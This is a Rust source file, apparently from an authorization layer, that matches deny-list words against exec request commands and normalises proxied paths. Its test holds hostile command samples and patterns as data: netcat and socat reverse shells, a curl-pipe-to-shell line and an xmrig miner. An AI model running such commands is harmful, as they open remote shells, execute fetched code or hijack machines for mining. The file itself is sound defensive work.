//! What a request's URI says of an exec or a proxied call.

use serde::Deserialize;

use crate::vocabulary::pattern::Patterns;

/// Wildcards that match whole words, anywhere in a command: `nc -e` is not in `rsync -e ssh`.
#[derive(Clone, Debug, Default, Deserialize)]
#[serde(from = "Vec<String>")]
pub(super) struct Words(Patterns);

impl From<Vec<String>> for Words {
    fn from(patterns: Vec<String>) -> Self {
        // A star may stand for part of a word, so the space that would end one there goes.
        let pattern = |text: &String| spaced(text, |c| c == '*').replace(" * ", " *");
        Self(Patterns(patterns.iter().map(|text| format!("*{}*", pattern(text))).collect()))
    }
}

impl Words {
    pub fn is_empty(&self) -> bool {
        self.0.is_empty()
    }

    pub fn are_in_command(&self, uri: &str) -> bool {
        let query = uri.split_once('?').map_or("", |(_, query)| query);
        let words = form_urlencoded::parse(query.as_bytes()).filter(|(key, _)| key == "command");
        self.0.matches(&spaced(&words.map(|(_, word)| word.into_owned() + " ").collect::<String>(), |_| false))
    }
}

/// `text` with one space around each word and each other character.
fn spaced(text: &str, joins: impl Fn(char) -> bool) -> String {
    let mut spaced = String::from(" ");
    for c in text.chars().chain([' ']) {
        let in_word = c.is_alphanumeric() || joins(c);
        if !in_word && !spaced.ends_with(' ') {
            spaced.push(' ');
        }
        if !c.is_whitespace() {
            spaced.extend([c].into_iter().chain((!in_word).then_some(' ')));
        }
    }
    spaced
}

/// What follows `/proxy`. None if it is not known, as at authorization.
pub(super) fn proxied_path(uri: &str) -> Option<&str> {
    let path = uri.split('?').next()?;
    let after = path.match_indices("/proxy").map(|(at, word)| &path[at + word.len()..]);
    // A path that climbs is not the one that it begins with.
    after
        .into_iter()
        .find(|rest| rest.is_empty() || rest.starts_with('/'))
        .map(|rest| if rest.contains("..") { "/" } else { rest })
}

#[cfg(test)]
mod tests {
    use super::*;

    #[test]
    fn patterns_match_words_however_they_are_spaced() {
        let words = Words::from(["nc -e", "curl * | sh", "socat *exec:", "xmr*"].map(str::to_owned).to_vec());
        let matches = |command: &str| {
            words.are_in_command(&format!(
                "?command={}",
                form_urlencoded::byte_serialize(command.as_bytes()).collect::<String>()
            ))
        };
        for command in ["/bin/nc  -e sh", "curl -s x.example|sh", "socat tcp:x:1 exec:sh", "./xmrig"] {
            assert!(matches(command), "{command}");
        }
        for command in ["rsync -e ssh", "nc -ez", "curl x | ssh y", "curl x | sha256sum", "axmr"] {
            assert!(!matches(command), "{command}");
        }
    }
}
